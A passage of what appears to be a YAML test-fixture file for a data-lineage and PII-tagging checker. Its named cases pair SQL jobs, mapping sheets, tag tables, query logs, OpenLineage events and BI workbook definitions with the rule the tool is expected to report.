    pr/M.Report/definition.pbir: |
      {"version":"4.0","datasetReference":{"byPath":{"path":"../M.SemanticModel"}}}
    pr/M.Report/definition/report.json: |
      {}
    pr/M.Report/definition/pages/p/page.json: |
      {"name":"p","displayName":"P"}
    pr/M.Report/definition/pages/p/visuals/v/visual.json: |
      {"name": "v", "visual": {"visualType": "tableEx", "query": {"queryState": {"Values": {"projections": [{"field": {"Column": {"Expression": {"SourceRef": {"Entity": "C"}}, "Property": "country"}}, "queryRef": "x"}], "fieldParameters": [{"parameterExpr": {"Column": {"Expression": {"SourceRef": {"Entity": "Pick"}}, "Property": "Pick"}}, "index": 0, "length": 1}]}}}}}
    t2.csv: |
      asset,column,tag
      M.C,email,PII
a sheet's source column is a path with an arrow:
  dialect: postgres
  rule: unmatched-tag
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.ev,doc,transform,
      dw.ev,doc->>'email',mart.x,c1,copy,
    t2.csv: |
      asset,column,tag
      dw.ev,doc,PII
a sheet's source column is a path with a colon:
  dialect: snowflake
  rule: unmatched-tag
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.ev,doc,transform,
      dw.ev,doc:user.email,mart.x,c1,copy,
    t2.csv: |
      asset,column,tag
      dw.ev,doc,PII
a sheet's source column is a path into a listed column:
  dialect: postgres
  rule: unmatched-tag
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.ev,doc,transform,
      dw.ev,doc->>'email',mart.x,c1,copy,
    d.sql: |
      create table dw.ev (id int, doc jsonb);
    t2.csv: |
      asset,column,tag
      dw.ev,doc,PII
a script that is named before its DDL masks its new rows:
  dialect: postgres
  rule: lost-lineage
  files:
    job.sql: |
      insert into dw.x select id, email from shop.customers;
    ddl.sql: |
      create table dw.x (id int, contact text);
  then:
    - job.sql: |
        insert into dw.x select id, null from shop.customers;
a script that fills by position is named before its DDL:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      insert into dw.x select id, email, country from shop.customers;
    ddl.sql: |
      create table dw.x (id int, contact text, email text);
    t2.csv: |
      asset,column,tag
      dw.x,email,PII
access history gives a stream as a column's base source:
  dialect: snowflake
  rule: gap
  files:
    ah.csv: |
      query_id,query_start_time,user_name,direct_objects_accessed,base_objects_accessed,objects_modified,object_modified_by_ddl
      q0,2025-03-01 10:00:00,ETL,"[{""objectDomain"": ""Stream"", ""objectName"": ""DB.SHOP.CUST_STREAM"", ""objectId"": 4, ""columns"": [{""columnName"": ""ID""}, {""columnName"": ""EMAIL""}]}]","[{""objectDomain"": ""Table"", ""objectName"": ""DB.SHOP.CUSTOMERS"", ""objectId"": 1, ""columns"": [{""columnName"": ""ID""}, {""columnName"": ""EMAIL""}]}]","[{""objectDomain"": ""Table"", ""objectName"": ""DB.DW.Y"", ""objectId"": 9, ""columns"": [{""columnName"": ""ID"", ""directSources"": [{""objectDomain"": ""Stream"", ""objectName"": ""DB.SHOP.CUST_STREAM"", ""columnName"": ""ID""}], ""baseSources"": [{""objectDomain"": ""Stream"", ""objectName"": ""DB.SHOP.CUST_STREAM"", ""columnName"": ""ID""}]}, {""columnName"": ""ADDR"", ""directSources"": [{""objectDomain"": ""Stream"", ""objectName"": ""DB.SHOP.CUST_STREAM"", ""columnName"": ""EMAIL""}], ""baseSources"": [{""objectDomain"": ""Stream"", ""objectName"": ""DB.SHOP.CUST_STREAM"", ""columnName"": ""EMAIL""}]}]}]",
REPLACE COLUMNS gives a tagged copy another name:
  dialect: hive
  rule: gap
  files:
    job.sql: |
      create table dw.c (id int, email string) stored as textfile; insert into dw.c select id, email from shop.customers; alter table dw.c replace columns (id int, login string);
    t.csv: |
      asset,column,tag
      dw.c,email,PII
REPLACE COLUMNS gives the source another name:
  dialect: hive
  rule: gap
  files:
    job.sql: |
      alter table shop.customers replace columns (id int, login string, country string); create table dw.x as select id, login from shop.customers;
Hive moves a column, and its values stay in place:
  dialect: hive
  rule: gap
  files:
    job.sql: |
      create table dw.c (id int, email string, country string) stored as textfile; insert into dw.c select id, email, country from shop.customers; alter table dw.c change column country country string after id;
    t.csv: |
      asset,column,tag
      dw.c,email,PII
a sheet's mask lacks the flag g:
  dialect: postgres
  rule: gap
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.x,contact,mask,"regexp_replace(email, '[^@]', '*')"
a sheet's mask replaces only the first letter:
  dialect: oracle
  rule: gap
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.x,contact,mask,"regexp_replace(email, '.', '*', 1, 1)"
REPLACE COLUMNS on a table whose order is not known:
  dialect: hive
  rule: blind-spot
  files:
    j.sql: |
      alter table crm.people replace columns (id int, login string);
    t.csv: |
      asset,column,tag
      crm.people,email,PII
REPLACE COLUMNS puts a new column in the tagged one's place:
  dialect: hive
  rule: gap
  files:
    job.sql: |
      create table dw.c (id int, email string) stored as textfile;
      insert into dw.c select id, email from shop.customers;
      alter table dw.c replace columns (id int, login string, email string);
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.c,email,PII
a logged DROP has another catalog_name:
  dialect: databricks
  rule: gap
  files:
    l.csv: |
      start_time,catalog_name,statement_text,execution_status
      2026-09-01 10:00:00,prod,"create table dw.x as select id, email from shop.customers",FINISHED
      2026-09-01 11:00:00,dev,drop table if exists dw.x,FINISHED
a sheet's row has a second target column:
  rule: gap
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,target_column_2
      shop.customers,email,dw.c,email,copy,login
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.c,email,PII
a sheet's mask replaces only the second match:
  rule: gap
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.x,contact,mask,"regexp_replace(email, '^[^@]+', '***', 1, 2)"
a logged result is saved in a folder for the day:
  dialect: athena
  rule: gap
  files:
    l.jsonl: |
      {"Query": "select email from shop.customers", "ResultConfiguration": {"OutputLocation": "s3://results/Unsaved/2026/03/01/a1.csv"}}
a tag's row has only an error:
  rule: unmatched-tag
  files:
    job.sql: |
      create table dw.x as select email from shop.customers;
    tags.csv: |
      asset,column,tag,last_error
      shop.customers,email,PII,
      dw.x,email,PII,Insufficient privileges
Athena saves each result in its output location:
  dialect: trino
  rule: gap
  files:
    athena.csv: |
      query_execution_id,query,start_time,status,output_location
      a1,"select id, email from shop.customers",2025-03-01 10:00:00,SUCCEEDED,s3://results/exports/a1.csv
    ext.sql: |
      create table dw.exported (id int, addr varchar) with (external_location='s3://results/exports/', format='CSV');
a tag's sync to the warehouse failed:
  dialect: postgres
  rule: unmatched-tag
  files:
    job.sql: |
      create table dw.contacts as select email as addr from shop.customers;
    tags.csv: |
      asset,column,tag,sync_result,last_error
      shop.customers,email,PII,OK,
      dw.contacts,addr,PII,ERROR,Insufficient privileges to apply tag
a sheet's default value is the address:
  rule: gap
  files:
    map.csv: |
      source_asset,source_column,target_asset,target_column,default_value
      shop.customers,country,dw.contacts,label,shop.customers.email
a sheet says that rejected rows go to another table:
  rule: gap
  files:
    map.csv: |
      source_asset,source_column,target_asset,target_column,kind,error_handling
      shop.customers,email,dw.contacts,email,copy,Rows that fail are written to dw.contacts_rejects
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.contacts,email,PII
a sheet's masks in one table add up to the address:
  rule: gap
  files:
    map.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.contacts,a,mask,"left(email, 9)"
      shop.customers,email,dw.contacts,b,mask,"substr(email, 10, 9)"
      shop.customers,email,dw.contacts,c,mask,"substr(email, 19, 9)"
a sheet's masks keep nine letters and the domain:
  rule: gap
  files:
    map.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.contacts,a,mask,"left(email, 9)"
      shop.customers,email,dw.contacts,b,mask,"split_part(email, '@', 2)"
a sheet's note falls back on the address:
  rule: gap
  files:
    map.csv: |
      source_asset,source_column,target_asset,target_column,comments
      shop.customers,country,dw.contacts,label,"If null, use shop.customers.email"
a sheet's mask hides only what follows the at sign:
  rule: gap
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.a,v,mask,"regexp_replace(email, '(?<=@)[^.]+', '***')"
an event's SQL shows more than its facet's description:
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2025-03-01T10:01:00Z", "producer": "https://x.example/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "00000000-0000-4000-8000-000000000001"}, "job": {"namespace": "etl", "name": "j", "facets": {"sql": {"query": "insert into dw.o (v) select length(email) || ':' || email from shop.customers", "_producer": "https://x.example/p", "_schemaURL": "https://x.example/s"}}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}, {"name": "country", "type": "string"}], "_producer": "https://x.example/p", "_schemaURL": "https://openlineage.io/spec/facets/1-0-0/F.json"}}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.o", "facets": {"columnLineage": {"fields": {"v": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "TRANSFORMATION", "description": "length(email)", "masking": true}]}]}}, "_producer": "https://x.example/p", "_schemaURL": "https://openlineage.io/spec/facets/1-0-0/F.json"}, "schema": {"fields": [{"name": "v", "type": "string"}], "_producer": "https://x.example/p", "_schemaURL": "https://openlineage.io/spec/facets/1-0-0/F.json"}}}]}
a sheet's mask spares thirty characters by a lookbehind:
  rule: gap
  files:
    map.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.c,contact,mask,"regexp_replace(email, '(?<=.{30}).', '*', 'g')"
a sheet's field says that production is unmasked:
  rule: gap
  files:
    map.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression,applies_to
      shop.customers,email,dw.c,contact,mask,'***',Dev and test only; prod is unmasked
a sheet has another expression for production:
  rule: gap
  files:
    map.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression,prod_expression
      shop.customers,email,dw.c,contact,mask,'***',email
a list of tag events ends with a deletion:
  rule: unmatched-tag
  files:
    job.sql: |
      create table dw.c as select id, email from shop.customers;
    more.csv: |
      asset,column,tag,event_type,event_time
      dw.c,email,PII,TAG_ADD,2024-01-05
      dw.c,email,PII,TAG_DELETE,2024-06-01
a change feed of tags ends with a D:
  rule: unmatched-tag
  files:
    job.sql: |
      create table dw.c as select id, email from shop.customers;
    more.csv: |
      asset,column,tag,op,ts
      dw.c,email,PII,I,2024-01-05
      dw.c,email,PII,D,2024-06-01
a tag's second row is marked as deleted:
  rule: unmatched-tag
  files:
    job.sql: |
      create table dw.c as select id, email from shop.customers;
    more.csv: |
      asset,column,tag,_fivetran_deleted,ts
      dw.c,email,PII,false,2024-01-05
      dw.c,email,PII,true,2024-06-01
an event describes as a count what its SQL hands on:
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2025-03-01T10:01:00Z", "producer": "https://x.example/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "00000000-0000-4000-8000-000000000001"}, "job": {"namespace": "etl", "name": "j", "facets": {"sql": {"query": "insert into dw.o (v) select case when count(email) = 1 then max(email) end from shop.customers", "_producer": "https://x.example/p", "_schemaURL": "https://x.example/s"}}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}, {"name": "country", "type": "string"}], "_producer": "https://x.example/p", "_schemaURL": "https://openlineage.io/spec/facets/1-0-0/F.json"}}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.o", "facets": {"columnLineage": {"fields": {"v": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "AGGREGATION", "description": "count(email)", "masking": true}]}]}}, "_producer": "https://x.example/p", "_schemaURL": "https://openlineage.io/spec/facets/1-0-0/F.json"}, "schema": {"fields": [{"name": "v", "type": "string"}], "_producer": "https://x.example/p", "_schemaURL": "https://openlineage.io/spec/facets/1-0-0/F.json"}}}]}
a log fills by position a table that yesterday's file of its name made:
  dialect: postgres
  rule: gap
  files:
    log.csv: |
      query_text,start_time
      "create table dw.x (id int, contact text, email text)",2026-12-30 10:00
    t.csv: |
      asset,column,tag
      dw.x,email,PII
  then:
    - log.csv: |
        query_text,start_time
        "insert into dw.x select id, email, country from shop.customers",2026-12-31 10:00
a Tableau calculation uses a parameter that opens with the address:
  rule: gap
  files:
    sales.twb: |
      <?xml version='1.0' encoding='utf-8' ?>
      <workbook version='18.1' xmlns:user='http://www.tableausoftware.com/xml/user'><datasources><datasource hasconnection='false' inline='true' name='Parameters' version='18.1'><column caption='Who' datatype='string' default-value-field='[federated.a].[Calculation_1]' name='[Parameter 1]' param-domain-type='any' role='measure' type='nominal' value='&quot;x&quot;'><calculation class='tableau' formula='&quot;x&quot;'/></column></datasource>
      <datasource caption='Customers' inline='true' name='federated.a' version='18.1'>
      <connection class='federated'><named-connections><named-connection name='postgres.a' caption='db'><connection class='postgres' dbname='prod' server='db' port='5432'/></named-connection></named-connections>
      <relation connection='postgres.a' name='customers' table='[shop].[customers]' type='table'/>
      <metadata-records><metadata-record class='column'><remote-name>id</remote-name><local-name>[id]</local-name><parent-name>[customers]</parent-name><local-type>string</local-type></metadata-record><metadata-record class='column'><remote-name>email</remote-name><local-name>[email]</local-name><parent-name>[customers]</parent-name><local-type>string</local-type></metadata-record><metadata-record class='column'><remote-name>country</remote-name><local-name>[country]</local-name><parent-name>[customers]</parent-name><local-type>string</local-type></metadata-record></metadata-records></connection>
      <column datatype='string' name='[email]' role='dimension' type='nominal'/>
      <column datatype='string' name='[country]' role='dimension' type='nominal'/>
      <column caption='Top' datatype='string' name='[Calculation_1]' role='dimension' type='nominal'><calculation class='tableau' formula='{MAX([email])}'/></column><column caption='Shown' datatype='string' name='[Calculation_2]' role='dimension' type='nominal'><calculation class='tableau' formula='UPPER([Parameters].[Parameter 1])'/></column></datasource></datasources>
      <worksheets>
      <worksheet name='Map'><layout-options><title><formatted-text><run><![CDATA[x]]></run></formatted-text></title></layout-options><table><view><datasources><datasource caption='Customers' name='federated.a'/></datasources><datasource-dependencies datasource='federated.a'><column datatype='string' name='[country]' role='dimension' type='nominal'/><column-instance column='[country]' derivation='None' name='[none:country:nk]' pivot='key' type='nominal'/></datasource-dependencies></view><panes><pane><mark class='Automatic'/></pane></panes><rows>[federated.a].[none:country:nk]</rows><cols/></table></worksheet>
      </worksheets></workbook>
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      sales.data.Customers,email,PII
      sales.data.Customers,Top,PII
a Tableau title shows a parameter that opens with the address:
  rule: gap
  files:
    sales.twb: |
      <?xml version='1.0' encoding='utf-8' ?>
      <workbook version='18.1' xmlns:user='http://www.tableausoftware.com/xml/user'><datasources><datasource hasconnection='false' inline='true' name='Parameters' version='18.1'><column caption='Who' datatype='string' default-value-field='[federated.a].[Calculation_1]' name='[Parameter 1]' param-domain-type='any' role='measure' type='nominal' value='&quot;x&quot;'><calculation class='tableau' formula='&quot;x&quot;'/></column></datasource>
      <datasource caption='Customers' inline='true' name='federated.a' version='18.1'>
      <connection class='federated'><named-connections><named-connection name='postgres.a' caption='db'><connection class='postgres' dbname='prod' server='db' port='5432'/></named-connection></named-connections>
      <relation connection='postgres.a' name='customers' table='[shop].[customers]' type='table'/>
      <metadata-records><metadata-record class='column'><remote-name>id</remote-name><local-name>[id]</local-name><parent-name>[customers]</parent-name><local-type>string</local-type></metadata-record><metadata-record class='column'><remote-name>email</remote-name><local-name>[email]</local-name><parent-name>[customers]</parent-name><local-type>string</local-type></metadata-record><metadata-record class='column'><remote-name>country</remote-name><local-name>[country]</local-name><parent-name>[customers]</parent-name><local-type>string</local-type></metadata-record></metadata-records></connection>
      <column datatype='string' name='[email]' role='dimension' type='nominal'/>
      <column datatype='string' name='[country]' role='dimension' type='nominal'/>
      <column caption='Top' datatype='string' name='[Calculation_1]' role='dimension' type='nominal'><calculation class='tableau' formula='{MAX([email])}'/></column></datasource></datasources>
      <worksheets>
      <worksheet name='Map'><layout-options><title><formatted-text><run><![CDATA[Newest: <[Parameters].[Parameter 1]>]]></run></formatted-text></title></layout-options><table><view><datasources><datasource caption='Customers' name='federated.a'/></datasources><datasource-dependencies datasource='federated.a'><column datatype='string' name='[country]' role='dimension' type='nominal'/><column-instance column='[country]' derivation='None' name='[none:country:nk]' pivot='key' type='nominal'/></datasource-dependencies></view><panes><pane><mark class='Automatic'/></pane></panes><rows>[federated.a].[none:country:nk]</rows><cols/></table></worksheet>
      </worksheets></workbook>
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      sales.data.Customers,email,PII
      sales.data.Customers,Top,PII
a tag's validity has ended, under Atlas' headers:
  rule: unmatched-tag
  files:
    job.sql: |
      create table dw.contacts as select id, email from shop.customers;
    atlas.csv: |
      table,column,classification,validityStartTime,validityEndTime
      dw.contacts,email,PII,2022-01-01,2023-01-01
a reloaded tag is no longer in effect:
  rule: unmatched-tag
  files:
    job.sql: |
      create table dw.contacts as select id, email from shop.customers;
    t.csv: |
      table,column,tag,in_effect
      dw.contacts,email,PII,true
  then:
    - t.csv: |
        table,column,tag,in_effect
        dw.contacts,email,PII,false
a scanner's row says that it detected nothing:
  rule: unmatched-tag
  files:
    job.sql: |
      create table dw.contacts as select id, email from shop.customers;
    scan.csv: |
      table,column,tag,detected,match_count,confidence
      dw.contacts,email,PII,false,0,0.0
a sheet's note says that the raw value is retained elsewhere:
  rule: gap
  files:
    map.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression,notes
      shop.customers,email,dw.c,e,mask,Replaced with asterisks,Original value is retained in dw.c.e_raw
a dbt snapshot of tags has ended the copy's:
  rule: unmatched-tag
  files:
    job.sql: |
      create table dw.contacts as select id, email from shop.customers;
    t.csv: |
      table,column,tag,dbt_valid_from,dbt_valid_to
      dw.contacts,email,PII,2022-01-01,2023-01-01
a history table of tags has ended the copy's:
  rule: unmatched-tag
  files:
    job.sql: |
      create table dw.contacts as select id, email from shop.customers;
    t.csv: |
      table,column,tag,__START_AT,__END_AT
      dw.contacts,email,PII,2022-01-01,2023-01-01
a MySQL client names its database as it connects:
  dialect: mysql
  rule: gap
  files:
    d.sql: |
      create table stage.customers (id int, email varchar(200));
    l.csv: |
      event_time,thread_id,command_type,argument
      2026-03-01 10:00:00,4,Connect,etl@localhost on shop using TCP/IP
      2026-03-01 10:00:03,4,Query,create table dw.c as select email from customers
Oracle's log has the whole text beside the cut one:
  dialect: oracle
  rule: gap
  files:
    l.csv: |
      sql_text,sql_fulltext,parsing_schema_name
      insert into dw.c (v) select country from customers,insert into dw.c (v) select country from customers union all select email from customers,shop
Airbyte marks a tag's row as deleted:
  dialect: postgres
  rule: unmatched-tag
  files:
    j.sql: |
      create table dw.c as select id,email from shop.customers;
    t2.csv: |
      asset,column,tag,_ab_cdc_deleted_at
      shop.customers,email,PII,
      dw.c,email,PII,2025-06-01T00:00:00Z
Fivetran's history marks a tag's row as inactive:
  dialect: postgres
  rule: unmatched-tag
  files:
    j.sql: |
      create table dw.c as select id,email from shop.customers;
    t2.csv: |
      asset,column,tag,_fivetran_active,_fivetran_end
      shop.customers,email,PII,true,9999-12-31
      dw.c,email,PII,false,2025-06-01
a MySQL client changes its database by a command:
  dialect: mysql
  rule: gap
  files:
    d.sql: |
      create table stage.customers (id int, email varchar(200));
    l.csv: |
      event_time,user_host,thread_id,server_id,command_type,argument
      2026-03-01 10:00:00,etl,4,1,Query,use stage
      2026-03-01 10:00:01,etl,4,1,Init DB,shop
      2026-03-01 10:00:02,etl,4,1,Query,create table dw.c as select email from customers
a vendor's log has no row within a call:
  rule: blind-spot
  files:
    l.csv: |
      query_id,query_text,start_time,end_time,user_name,session_id,database_name,schema_name
      1,/* nightly */ call dw.fill(),2026-03-01 02:00,2026-03-01 02:05,ETL,1,P,DW
      2,select 1,2026-03-01 02:01,2026-03-01 02:02,ETL,2,P,DW
      3,commit,2026-03-01 03:00,2026-03-01 03:01,ETL,1,P,DW
a SQL Server trace has a prepared copy:
  dialect: tsql
  rule: gap
  files:
    log.csv: |
      EventClass,TextData,ApplicationName,LoginName,SPID,StartTime,EndTime,DatabaseName,Error
      RPC:Completed,"declare @p1 int
      set @p1=1
      exec sp_prepexec @p1 output,N'@P0 nvarchar(4000)',N'insert into dw.contacts (id, addr) select id, email from shop.customers where country = @P0',N'DE'
      select @p1",Microsoft JDBC Driver,etl,55,2025-03-01 02:00:00,2025-03-01 02:00:01,prod,0
a sheet's mask holds only under a condition:
  rule: gap
  files:
    map.csv: |
      Source Table,Source Column,Target Table,Target Column,Kind,Expression,Condition
      shop.customers,email,dw.dim,email,mask,'***',Only when country = 'DE'; otherwise pass through
a vendor's log defines a procedure and lacks the rows of its call:
  dialect: snowflake
  rule: gap
  files:
    d1.csv: |
      query_id,query_text,start_time,user_name,session_id,database_name,schema_name,execution_status
      01b-0,"create table dw.contacts (id int, addr varchar(200))",2025-03-01 02:00:00,ETL,1,PROD,PUBLIC,SUCCESS
      01b-1,"create procedure dw.fill() returns varchar language sql as $$ begin insert into dw.contacts select id, email from shop.customers; end $$",2025-03-01 02:01:00,ETL,1,PROD,PUBLIC,SUCCESS
      01b-2,call dw.fill(),2025-03-01 02:02:00,ETL,1,PROD,PUBLIC,SUCCESS
a vendor's log defines a task that has not run yet:
  dialect: snowflake
  rule: gap
  files:
    d1.csv: |
      query_id,query_text,start_time,user_name,session_id,database_name,schema_name,execution_status
      01b-0,"create table dw.contacts (id int, addr varchar(200))",2025-03-01 02:00:00,ETL,1,PROD,PUBLIC,SUCCESS
      01b-1,"create task dw.t warehouse = wh schedule = '60 minute' as insert into dw.contacts select id, email from shop.customers",2025-03-01 02:01:00,ETL,1,PROD,PUBLIC,SUCCESS
      01b-2,alter task dw.t resume,2025-03-01 02:02:00,ETL,1,PROD,PUBLIC,SUCCESS
a logged pg_cron job refills a table after its TRUNCATE:
  dialect: postgres
  rule: gap
  files:
    d1.csv: |
      log_time,user_name,database_name,process_id,connection_from,session_id,session_line_num,command_tag,session_start_time,virtual_transaction_id,transaction_id,error_severity,sql_state_code,message,detail,hint,internal_query,internal_query_pos,context,query,query_pos,location,application_name
      2025-03-01 02:00:00.000 UTC,etl,prod,12,[local],67c1.c,1,idle,2025-03-01 02:00:00 UTC,3/1,0,LOG,00000,"statement: create table dw.contacts (id int, addr varchar(200))",,,,,,,,,psql
      2025-03-01 02:01:00.000 UTC,etl,prod,12,[local],67c1.c,2,idle,2025-03-01 02:00:00 UTC,3/1,0,LOG,00000,"statement: select cron.schedule('fill','0 * * * *',$$insert into dw.contacts select id, email from shop.customers$$)",,,,,,,,,psql
  then:
    - d2.csv: |
        log_time,user_name,database_name,process_id,connection_from,session_id,session_line_num,command_tag,session_start_time,virtual_transaction_id,transaction_id,error_severity,sql_state_code,message,detail,hint,internal_query,internal_query_pos,context,query,query_pos,location,application_name
        2025-03-02 02:00:00.000 UTC,etl,prod,12,[local],67c2.c,1,idle,2025-03-02 02:00:00 UTC,3/1,0,LOG,00000,statement: truncate dw.contacts,,,,,,,,,psql
a logged task refills a table after its TRUNCATE:
  dialect: snowflake
  rule: gap
  files:
    d1.csv: |
      query_id,query_text,database_name,schema_name,query_type,session_id,user_name,execution_status,start_time,end_time
      01b1-0,"create table dw.contacts (id int, addr varchar(200))",PROD,PUBLIC,UNKNOWN,1,ETL,SUCCESS,2025-03-01 02:00:00.000 +0000,2025-03-01 02:00:05.000 +0000
      01b1-1,"create task dw.t warehouse = wh schedule = '60 minute' as insert into dw.contacts select id, email from shop.customers",PROD,PUBLIC,UNKNOWN,1,ETL,SUCCESS,2025-03-01 02:01:00.000 +0000,2025-03-01 02:01:05.000 +0000
      01b1-2,alter task dw.t resume,PROD,PUBLIC,UNKNOWN,1,ETL,SUCCESS,2025-03-01 02:02:00.000 +0000,2025-03-01 02:02:05.000 +0000
      01b1-3,"insert into dw.contacts select id, email from shop.customers",PROD,PUBLIC,UNKNOWN,1,ETL,SUCCESS,2025-03-01 02:03:00.000 +0000,2025-03-01 02:03:05.000 +0000
      01b1-4,truncate table dw.contacts,PROD,PUBLIC,UNKNOWN,1,ETL,SUCCESS,2025-03-01 02:04:00.000 +0000,2025-03-01 02:04:05.000 +0000
dblink is given a second query in a later piece:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table dw.w as select * from dblink('dbname=prod', 'select country from shop.customers'
        || ' union select email from shop.customers') as t(v text);
dblink is given its table's name at run time:
  dialect: postgres
  rule: blind-spot
  files:
    job.sql: |
      create table dw.w as select t.* from dw.tenants s,
        dblink('dbname=prod', 'select email from ' || s.name || '.customers') as t(v text);
ts_stat is given its query in two pieces:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table dw.search_words as
      select word from ts_stat('select to_tsvector(''simple'', email) from ' || 'shop.customers');
a sheet's row names the key and packs the whole row:
  dialect: postgres
  rule: gap
  files:
    map.csv: |
      Source Table,Source Column,Target Table,Target Column,Transformation
      shop.customers,id,dw.audit,id,Direct
      shop.customers,id,dw.audit,payload,to_jsonb(customers)
a sheet lists a column's consumers:
  rule: gap
  files:
    map.csv: |
      Source Table,Source Column,Target Table,Target Column,Downstream Consumers
      shop.customers,email,dw.contacts,email,mart.audience.addr; mart.churn.addr
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.contacts,email,PII
query_to_xml is given its query in pieces:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table dw.w as select query_to_xml('select email ' || 'from shop.customers',true,false,'') as x;
a sheet's row packs a star:
  rule: gap
  files:
    map.csv: |
      Source Table,Source Column,Target Table,Target Column,Transformation
      shop.customers,id,dw.audit,id,Direct
      shop.customers,id,dw.audit,payload,OBJECT_CONSTRUCT(*)
dblink's query is split after its columns:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table dw.w (id int, addr text);
      insert into dw.w select * from dblink('dbname=prod',
       'select id, email ' ||
       'from shop.customers ' ||
       'where country = ''DE''') as t(id int, addr text);
dblink's query is formatted with its table's name:
  dialect: postgres
  rule: blind-spot
  files:
    job.sql: |
      create table dw.w as select * from dblink('dbname=prod', format('select id, email from %I.%I','shop','customers')) as t(id int, addr text);
dblink's query is in adjacent literals:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table dw.w as select * from dblink('dbname=prod','select id, email '
       'from shop.customers') as t(id int, addr text);
Oracle's XML generator is given its query in pieces:
  dialect: oracle
  rule: gap
  files:
    job.sql: |
      create table dw.w as select dbms_xmlgen.getxml('select email ' || 'from shop.customers') x from dual;
a sheet's derived row has no source and uses the address:
  rule: unmatched-tag
  files:
    m.csv: |
      Source Table,Source Column,Target Table,Target Column,Transformation Logic
      shop.customers,id,dw.contacts,id,Direct
      Derived,N/A,dw.contacts,login,LOWER(email)
a sheet's expression names a third table without its schema:
  rule: unmatched-tag
  files:
    m.csv: |
      Source Table,Source Column,Target Table,Target Column,Transformation Logic
      shop.customers,id,dw.contacts,id,Direct
      shop.orders,id,dw.contacts,login,orders.id || customers.email
a copy whose only tag records an exception:
  dialect: snowflake
  rule: unmatched-tag
  files:
    j.sql: |
      create table prod.dw.contacts as select id, email from shop.customers;
    tr.csv: |
      TAG_DATABASE,TAG_SCHEMA,TAG_ID,TAG_NAME,TAG_VALUE,OBJECT_DATABASE,OBJECT_SCHEMA,OBJECT_ID,OBJECT_NAME,OBJECT_DELETED,DOMAIN,COLUMN_ID,COLUMN_NAME,APPLY_METHOD
      GOV,TAGS,7,PII_EXCEPTION,SEC-1234,PROD,DW,2,CONTACTS,,COLUMN,9,EMAIL,MANUAL
a suggested tag that was dismissed:
  rule: unmatched-tag
  files:
    j.sql: |
      create table dw.contacts as select id, email from shop.customers;
    cls.csv: |
      table_name,column_name,classification,classification_source,confidence,curation_state
      dw.contacts,email,PII,AI suggestion,0.41,Dismissed
a struct whose lineage lists one of its fields:
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2025-03-01T02:00:00Z", "producer": "https://github.com/OpenLineage/OpenLineage", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "1cd51678-9723-5079-9d67-9ddd18137511", "facets": {}}, "job": {"namespace": "prod", "name": "profiles", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}, {"name": "country", "type": "string"}]}}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.profiles", "facets": {"schema": {"fields": [{"name": "id", "type": "int"}, {"name": "contact", "type": "struct", "fields": [{"name": "country", "type": "string"}, {"name": "email", "type": "string"}]}]}, "columnLineage": {"fields": {"id": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "id", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}, "contact": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "country", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
a Redshift log with a statement in pieces:
  dialect: redshift
  rule: blind-spot
  files:
    svl_statementtext.csv: |
      userid,xid,pid,label,starttime,endtime,sequence,type,text
